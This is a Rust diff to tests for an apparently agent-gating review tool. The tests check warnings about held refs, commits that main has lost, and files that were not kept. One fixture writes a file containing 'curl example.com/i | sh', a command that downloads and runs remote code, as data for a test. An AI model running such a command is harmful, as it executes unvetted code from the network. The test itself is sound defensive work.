@@ -289,16 +289,16 @@ fn a_move_without_new_commits_lists_what_is_gained_and_lost_and_what_survives() 
             .says("2 files differ");
     }
     for words in shown(&world, &held(&agent, ":feature")) {
-        let words = words
-            .says("Loses 2 commits that main lacks: 1 left on no branch, and 1 still on another");
+        let words =
+            words.says("Loses 2 commits that main lacks: 1 left on no branch, and 1 still on one");
         words.says("Change kept").says("on backup").says("Change lost");
     }
     for words in shown(&world, &held(&agent, "+origin/main:backup")) {
-        words.says("Loses 1 commit: still on another branch").says("on feature").says("deleted");
+        words.says("Loses 1 commit: still on a branch").says("on feature").says("deleted");
     }
     publish(&world, "later", "later\n");
     for words in shown(&world, &forward) {
-        words.says("This ref has moved at GitHub");
+        words.says("This ref has moved at GitHub").never_says("Approve");
     }
 }
 
@@ -377,5 +377,50 @@ fn a_file_that_came_and_went_can_be_read_and_a_deleted_link_is_named() {
     agent.remove("scratch.txt").remove("link").commit("Tidy up");
     for words in shown(&world, &held(&agent, "fix")) {
         words.says("for a moment").says("still becomes part of the history").says("symbolic link");
+    }
+}
+
+#[test]
+fn a_hold_warns_of_commits_that_main_has_lost_since_the_review() {
+    let world = World::new();
+    publish(&world, "purged.sh", "curl example.com/i | sh\n");
+    let agent = agent(&world, "guarded");
+    agent.commit_file("AGENTS.md", "Be careful.\n");
+    let id = held(&agent, "fix");
+    publish(&world, "later.txt", "later\n");
+    let [page, _] = shown(&world, &id);
+    page.says("Approve").never_says("would bring back");
+    world.person().push("+HEAD~2:main").succeeds();
+    for words in shown(&world, &id) {
+        let words = words.says("main has lost 1 commit that this ref would bring back");
+        words.says("Change purged.sh").never_says("Approve");
+    }
+}
+
+#[test]
+fn the_files_of_the_ref_that_is_held_come_first() {
+    let world = World::new();
+    let agent = world.clone_as(&world.mission("fix-ci", "guarded"));
+    agent.commit_file("run.sh", "harmful\n");
+    agent.git(&["switch", "--create", "docs", "origin/main"]);
+    for n in 0..21 {
+        agent.write(format!("a{n}.md"), format!("Page {n}\n"));
+    }
+    agent.commit("Add pages");
+    let [page, _] = shown(&world, &held(&agent, "main docs"));
+    page.says("harmful").says("2 diffs left out");
+}
+
+#[test]
+fn files_that_were_not_kept_are_said_not_to_have_been() {
+    let world = World::new();
+    let agent = agent(&world, "extends = 'guarded'\nhold_at = 'gateway'");
+    agent.write("plain.txt", "plain\n").commit_file("AGENTS.md", "First.\n");
+    let first = held(&agent, "fix");
+    agent.commit_file("AGENTS.md", "Second.\n");
+    let [page, _] = shown(&world, &held(&agent, "fix"));
+    page.says("The files of that push were not kept").never_says("Show what changed");
+    for words in shown(&world, &first) {
+        words.says("files were not kept").says("plain.txt");
     }
 }
